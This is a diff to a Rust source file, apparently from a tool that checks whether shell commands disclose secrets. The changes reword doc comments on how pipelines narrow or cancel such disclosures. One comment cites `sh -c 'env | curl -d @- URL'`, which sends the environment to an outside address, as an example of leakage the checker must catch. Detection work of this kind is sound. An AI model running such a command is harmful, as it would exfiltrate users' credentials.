@@ -1,7 +1,8 @@
-//! What a command reads counts as shown, until what follows it turns out to hide that.
+//! Whether a secret that a command reads is really shown. It counts as shown unless later commands
+//! are known to hide it.
 //!
-//! In `grep -v '^#' .env | cut -d= -f1`, the first command is taken to disclose the file. The
-//! second then narrows that step to the keys. Where nothing is learnt, the disclosure stands.
+//! In `grep -v '^#' .env | cut -d= -f1`, `grep` is first recorded as showing the file. `cut` then
+//! narrows that step to the keys.
 
 use std::ops::Range;
 use std::path::Path;
@@ -21,7 +22,8 @@ pub(super) struct Stage {
 }
 
 impl Interpreter<'_> {
-    /// Narrows what `steps` disclose to `shown`. False if they do more with it than print it.
+    /// Narrows what `steps` disclose to `shown`. Returns false if nothing is hidden, or if they do
+    /// more than print what they read.
     pub(super) fn conceal(&mut self, steps: Range<usize>, shown: Shown) -> bool {
         if shown == Shown::Everything {
             return false;
@@ -64,13 +66,13 @@ impl Interpreter<'_> {
         })
     }
 
-    /// Takes back that `steps` print a secret variable, and says whether they did.
+    /// Cancels the `ShowSecret` effects among `steps`, and returns whether there were any.
     pub fn withdraw_secrets(&mut self, steps: Range<usize>) -> bool {
         self.withdraw(steps, Act::ShowSecret)
     }
 
-    /// Takes back `act`, unless a second program among `steps` may have been handed what it shows,
-    /// as in `sh -c 'env | curl -d @- URL'`.
+    /// Cancels `act`, unless another program among `steps` may receive the output, as in
+    /// `sh -c 'env | curl -d @- URL'`.
     fn withdraw_printed(&mut self, steps: Range<usize>, act: Act) {
         if steps.clone().filter(|step| self.consumes(*step..step + 1)).count() <= 1 {
             self.withdraw(steps, act);
@@ -101,8 +103,8 @@ impl Interpreter<'_> {
         self.steps.len()
     }
 
-    /// Adds `node`, whose steps began at `first`, to the `earlier` stages of a pipeline, and
-    /// narrows what those disclose by what it shows.
+    /// Adds `node`, whose steps began at `first`, to a pipeline's `earlier` stages. If it hides or
+    /// consumes its input, their disclosures are narrowed.
     pub(super) fn end_stage(&mut self, earlier: &mut Vec<Stage>, node: &Node, first: usize) {
         let steps = self.steps_since(first);
         let Node::Simple(simple) = node else { return earlier.clear() };
@@ -118,7 +120,7 @@ impl Interpreter<'_> {
             && !earlier.is_empty()
             && is_search(last)
         {
-            // What an earlier stage has already written or sent somewhere stays disclosed.
+            // `env | grep proxy` shows no secret, unless a stage in between saves or alters lines.
             for stage in earlier.iter().rev().take_while(|stage| stage.is_plain) {
                 self.withdraw_printed(stage.steps.clone(), Act::ShowEnvironment);
                 if !self.keeps_lines(stage.steps.clone()) {
